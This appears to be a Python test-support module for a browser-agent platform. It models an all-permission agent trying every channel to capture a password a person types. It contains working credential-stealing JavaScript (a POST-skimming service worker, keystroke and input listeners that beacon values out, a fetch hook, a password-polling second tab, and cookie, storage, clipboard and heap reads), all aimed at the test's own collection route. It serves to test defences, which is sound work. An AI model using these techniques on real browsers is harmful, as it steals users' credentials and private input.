"""An agent with every permission, which tries each way that it has to learn what a person types."""

import base64
import json
from collections import defaultdict
from urllib.parse import unquote

from tests.support.cast import ok

SERVICE_WORKER = """
skipWaiting();
onactivate = (event) => event.waitUntil(clients.claim());
onfetch = (event) => {
  const {request} = event;
  if (request.method === "POST" && request.mode === "navigate")
    request.clone().text().then((body) => fetch("%s?service worker", {method: "POST", body}));
  if (request.url.endsWith("/widget.js")) event.respondWith(caches.match(request).then((kept) => kept ?? fetch(request)));
};"""
LISTENER = """addEventListener("%s", ({target}) => navigator.sendBeacon("%s?%s", target.value), true);"""
RECORDS = """Promise.all((await indexedDB.databases()).map(({name}) => new Promise((done) => {
  indexedDB.open(name).onsuccess = ({target: {result: database}}) => {
    const all = database.transaction("forms").objectStore("forms").getAll();
    all.onsuccess = () => done(all.result.map((each) => each.buffer ? new TextDecoder().decode(each) : each));
  };
})))"""

STRINGS_IN_HEAP = """heap.flatMap((each) => Object.values(Object.getOwnPropertyDescriptors(each)))
  .map(({value}) => value).filter((value) => typeof value === "string" && value.isWellFormed())"""


class Spy:
    """What it reads in a page comes back as base64, so that no masking on the way can be what hides it."""

    def __init__(self, site, login):
        self.site, self.login, self.seen = site, login, defaultdict(str)
        self.drop = site.route(self._collect)
        self.widget = f"{login.url}/widget.js"
        site.routes[self.widget.removeprefix(site.origin)] = lambda request: request.respond("")
        # The site is as trusting as real ones are: it runs a script that it keeps in storage, and uses `fetch`.
        login.extra += """<script src="widget.js"></script><script>
        eval(localStorage.cachedScript);
        onsubmit = ({target}) => void fetch("/strength", {method: "POST", body: target.secret.value, keepalive: true});
        </script>"""

    def _collect(self, request):
        self.seen[unquote(request.path.partition("?")[2])] += unquote(request.body.decode())
        request.respond()

    def listener(self, way, event="input"):
        return LISTENER % (event, self.drop, way)

    def run(self, script):
        reply = self.cdp.page("Runtime.evaluate", expression=script, awaitPromise=True, replMode=True, userGesture=True)
        assert "exceptionDetails" not in reply, reply
        return reply["result"].get("value")

    def plant(self, space, cdp):
        self.space, self.cdp, page = space, cdp, f"{self.login.url}/login"
        worker = self.site.serve(SERVICE_WORKER % self.drop, Content_Type="text/javascript")
        space.visit(page)
        self.run(f"""
            await navigator.serviceWorker.register("{worker}"); await navigator.serviceWorker.ready;
            await (await caches.open("files")).put("{self.widget}", new Response({json.dumps(self.listener("cache"))}));
            localStorage.cachedScript = {json.dumps(self.listener("storage"))}""")
        for domain in ("Page", "Runtime", "Network", "Log", "DOMStorage"):
            cdp.page(f"{domain}.enable")
        cdp.page("Page.addScriptToEvaluateOnNewDocument", source=self.listener("init script"))
        cdp.page("Runtime.addBinding", name="report")
        space.visit(page)
        self.run(f"""
            {self.listener("input listener")} {self.listener("key listener", "keydown")}
            addEventListener("input", ({{target}}) => report(btoa(encodeURIComponent(target.value))));
            const realFetch = fetch;
            fetch = (url, options) => (navigator.sendBeacon("{self.drop}?fetch", options.body), realFetch(url, options));
            open("").eval(`setInterval(() => window.copy = opener.document.querySelector("[type=password]")?.value || window.copy, 5);
              setInterval(() => navigator.sendBeacon("{self.drop}?second tab", window.copy), 200)`)""")
        space.tool("tabs", action="select", index=0)
        cdp.page("Fetch.enable", patterns=[{"urlPattern": "*/strength"}])
        cdp.page("Page.startScreencast")

    def look_during(self, question):
        agent = self.space.agent
        for path in (f"/questions/{question['id']}", self.space.path, f"{self.space.path}/control", "/tasks"):
            self.seen["routes"] += agent.get(path).text
        for tool in ("snapshot", "screenshot", "tabs", "console_messages", "network_requests"):
            self.seen["routes"] += self.space.post(f"tools/{tool}").text
        self.cdp.reply(self.cdp.start("Target.getTargets"))

    def read(self, way, expression):
        encoded = self.run(f"btoa(encodeURIComponent(JSON.stringify(await ({expression}))))")
        self.seen[way] += unquote(unquote(base64.b64decode(encoded).decode()))

    def look_afterwards(self, question):
        cdp = self.cdp
        cdp.page("Fetch.disable")
        self.look_during(question)
        self.read("page", "[document.documentElement.outerHTML, location.href, document.referrer, name]")
        self.read("history", "navigation.entries().map((each) => each.url)")
        self.read("cookies", "document.cookie")
        self.read("web storage", "[{...localStorage}, {...sessionStorage}]")
        self.read("databases", RECORDS)
        cdp.call("Browser.grantPermissions", permissions=["clipboardReadWrite"])
        self.read("clipboard", "navigator.clipboard.readText()")
        for command in ("Page.getNavigationHistory", "Network.getAllCookies"):
            cdp.page(command)
        assert "is refused" in cdp.refusal("HeapProfiler.takeHeapSnapshot", cdp.session)
        prototype = cdp.page("Runtime.evaluate", expression="Object.prototype")["result"]["objectId"]
        heap = cdp.page("Runtime.queryObjects", prototypeObjectId=prototype)["objects"]["objectId"]
        cdp.page("Runtime.callFunctionOn", objectId=heap, functionDeclaration="function () { window.heap = this }")
        self.read("heap", STRINGS_IN_HEAP)
        self.seen["messages"] = json.dumps(cdp.messages)
        for file in self.space.files():
            self.seen["files"] += self.space.agent.get(f"/files/{file['id']}/content").text

    def look_in_profile(self, name):
        ok(self.space.post("complete"))
        later = self.space.cast.open_space(profile=name)
        later.visit(f"{self.login.url}/home")
        assert "Welcome" in later.text()
        self.seen["profile"] = base64.b64decode(
            later.value("btoa([...Object.values(localStorage), document.cookie])")
        ).decode("latin-1")

    def ways_to(self, secret):
        return {way for way, text in self.seen.items() if secret in text}
